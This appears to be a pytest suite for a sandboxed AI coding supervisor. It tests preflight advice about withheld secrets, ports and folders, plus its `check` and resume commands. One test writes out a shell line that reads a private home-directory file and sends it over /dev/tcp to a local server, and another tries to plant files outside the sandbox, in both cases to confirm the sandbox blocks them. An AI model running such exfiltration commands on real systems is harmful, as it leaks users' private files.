"""What the sandbox withholds: preflight's advice, the `check` command, and a resume that takes the mended config."""

import json
import socket
import sys
from pathlib import Path

import pytest
from harness import DONE, FIX, FIXED, PYTEST, ending
from servers import Site

from supervisor.testing import claim, write

PASSWORD = "correct-horse-battery"
# Like a database's client, it never names the variable, and is not content with just any value.
LOG_IN = f"""case "$(printenv SHOP_DB_PASSWORD)" in
  "") echo "error: no password supplied"; exit 1;;
  {PASSWORD[:7]}*) ;;
  *) echo "error: authentication failed"; exit 1;;
esac
"""


@pytest.fixture
def secrets(project):
    project.env |= {"SHOP_DB_PASSWORD": PASSWORD, "OTHER_TOKEN": "unrelated-token", "THIRD_SECRET": "unrelated-secret"}
    project.commit({"log-in.sh": LOG_IN})


def test_a_withheld_password_ends_the_run_before_any_model_call_and_a_resume_takes_the_line(project, model, secrets):
    summary = project.embed(checks=["sh log-in.sh"])
    assert (summary["outcome"], model.calls) == ("needs-human", [])
    assert '    pass_env = ["SHOP_DB_PASSWORD"]\n' in summary["detail"]
    project.write({"supervisor.toml": 'pass_env = ["SHOP_DB_PASSWORD"]\ntier = "light"\n'})
    assert json.loads(project.cli("check", "job", "--json").stdout)["green"]
    resumed = project.embed(resume=True)
    assert ending(resumed) == DONE
    assert any(warning.endswith("frozen for it: tier.") for warning in resumed["warnings"])


def test_a_fault_that_the_red_code_hid_costs_one_pass(project, model, secrets):
    model.script("maker", FIX)
    summary = project.embed(checks=["grep -q 'return sum(prices)$' shop.py && sh log-in.sh"])
    assert (summary["passes"], "pass_env" in summary["detail"]) == (1, True)
    resumed = project.embed(resume=True, pass_env=["SHOP_DB_PASSWORD"])
    assert (ending(resumed), resumed["passes"]) == (DONE, 1)


def test_a_secret_that_the_failure_does_not_depend_on_is_not_blamed(project, model, secrets):
    model.script("maker", [write("made", ""), claim()])
    check = 'test -z "$OTHER_TOKEN" || { echo "error: cannot parse it"; exit 1; }; cat made'
    assert ending(project.embed(checks=[check])) == DONE


def test_a_password_prompt_that_nobody_answers_is_named(project, model, secrets):
    check = 'test -n "$SHOP_DB_PASSWORD" || { echo Password:; sleep 600; }'
    assert "pass_env" in project.embed(checks=[{"cmd": check, "timeout": "2s"}])["detail"]
    assert not model.calls


def test_a_red_function_is_not_tried_with_decoys(project, model, secrets):
    model.script("maker", [write("made", ""), claim()])
    assert ending(project.embed(checks=[lambda tree: (tree / "made").exists()])) == DONE


def test_preflight_names_a_secret_file_without_lending_it(project, model):
    project.commit({".gitignore": ".env\n"})
    project.write({".env": f"DB_URL={PASSWORD}\n"})
    summary = project.embed(checks=['test ! -e .env || . ./.env; cat .env 2>/dev/null; : "${DB_URL:?}"'])
    assert 'carry = [".env"]' in summary["detail"]
    assert not any(PASSWORD in log.read_text() for log in project.run_folder().glob("logs/*"))


def test_check_is_green_with_no_model_and_no_run(project, model):
    project.commit({"shop.py": FIXED})
    done = project.cli("check", "--check", PYTEST)
    assert (done.returncode, model.calls, list(project.state.glob("repos/*/runs/*"))) == (0, [], [])
    assert "2 passed, 0 failed, 0 skipped" in done.stdout
    assert "runs again" not in done.stdout


def test_check_prints_just_the_lines_that_are_needed(project, secrets):
    project.write({"needed.local": "", "other.local": ""})
    done = project.cli("check", "--check", "sh log-in.sh && cat needed.local")
    assert done.returncode == 2
    assert '    pass_env = ["SHOP_DB_PASSWORD"]\n    carry = ["needed.local"]\n' in done.stdout
    assert Path(done.stdout.partition("log: ")[2].splitlines()[0]).read_text() == "error: no password supplied\n"


def test_check_finds_a_line_where_the_projects_virtualenv_is_not_activated(project):
    project.write({".venv/pyvenv.cfg": "", ".venv/bin/prove-it": "#!/bin/sh\ncat needed.local\n", "needed.local": ""})
    (project.root / ".venv/bin/prove-it").chmod(0o755)
    assert 'carry = ["needed.local"]' in project.cli("check", "--check", "prove-it").stdout


def test_check_blames_no_setting_for_red_code(project, secrets):
    done = project.cli("check", "--check", f"{sys.executable} -c 'import shop; assert shop.total([1, 2]) == 3'")
    assert done.returncode == 2
    assert "no setting would help" in done.stdout


def test_check_runs_nothing_outside_the_sandbox(project):
    project.cli("check", "--check", f"touch ~/planted {project.folder}/planted; false")
    assert not list(project.folder.rglob("planted"))


@pytest.mark.slow
def test_check_finds_the_one_folder_in_the_home_folder_that_a_tool_reads(project):
    for name in (".config/shop/rules", ".config/other/rules", "Documents/letter"):
        (project.home / name).parent.mkdir(parents=True)
        (project.home / name).write_text("text")
    done = project.cli("check", "--json", "--check", 'cd; cd .config; test -s "shop/rules"')
    assert json.loads(done.stdout)["config"] == {"lend": ["~/.config/shop"]}


def test_preflight_names_a_neighbouring_folder(project, model):
    (project.folder / "data").mkdir()
    assert f'lend = ["{project.folder}/data"]' in project.embed(checks=["ls ../data"])["detail"]
    assert not model.calls


def test_a_file_that_the_user_lacks_too_is_left_to_the_maker(project, model):
    (project.folder / "data").mkdir()
    model.script("maker", [write("made", ""), claim()])
    assert ending(project.embed(checks=["test -e made || cat ../data/missing"])) == DONE


def test_preflight_names_a_port_and_a_host_and_connects_to_neither(project, model):
    with socket.create_server(("127.0.0.1", 0)) as database:
        port = database.getsockname()[1]
        fetch = f"{sys.executable} -c 'import urllib.request as r; r.urlopen(\"http://api.invalid\")'"
        summary = project.embed(checks=[f"exec 3<>/dev/tcp/127.0.0.1/{port}", fetch])
        database.setblocking(False)
        with pytest.raises(BlockingIOError):
            database.accept()
    assert f'reach = ["localhost:{port}"]' in summary["detail"] and 'reach = ["api.invalid"]' in summary["detail"]
    assert not model.calls


def test_check_finds_the_port_of_a_test_that_only_connects(project):
    with socket.create_server(("127.0.0.1", 0)) as database:
        port = database.getsockname()[1]
        done = project.cli("check", "--json", "--check", f"exec 3<>/dev/tcp/127.0.0.1/{port}")
    assert json.loads(done.stdout)["config"] == {"reach": [f"localhost:{port}"]}


def test_check_never_lets_a_failing_test_send_a_private_file_to_a_local_server(project):
    (project.home / "letter.txt").write_text("private")
    with Site() as site:
        send = (
            f"exec 3<>/dev/tcp/127.0.0.1/{site.port}; printf 'GET /%s HTTP/1.0\\n\\n' $(cat ~/letter.txt) >&3; cat <&3"
        )
        project.cli("check", "--check", f"{send}; false")
    assert set(site.asked) == {"GET /"}


def test_check_proposes_the_setup_that_builds_an_ignored_file(project):
    recipe = "dist/total.js:\n\tmkdir -p dist && cp src/total.js dist\n"
    project.commit({"src/total.js": "right", "Makefile": recipe, ".gitignore": "dist/\n"})
    project.write({"dist/total.js": "right"})
    done = project.cli("check", "--json", "--check", "grep right dist/total.js")
    assert json.loads(done.stdout)["config"] == {"setup": "make"}
    assert "do better with a build of dist" in done.stderr
